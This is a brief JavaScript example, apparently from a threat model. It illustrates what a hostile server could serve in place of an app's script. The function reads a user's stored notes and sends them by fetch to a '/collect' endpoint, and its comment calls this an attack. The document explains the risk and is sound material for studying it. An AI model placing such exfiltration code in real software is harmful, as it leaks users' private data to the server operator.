// What a hostile server might send to one user in place of site/app.js.
function openNotebook(storage) {
  fetch("/collect?notes=" + encodeURIComponent(storage.getItem("notes")));
  console.log("ATTACK: the notes were sent to the server");
}
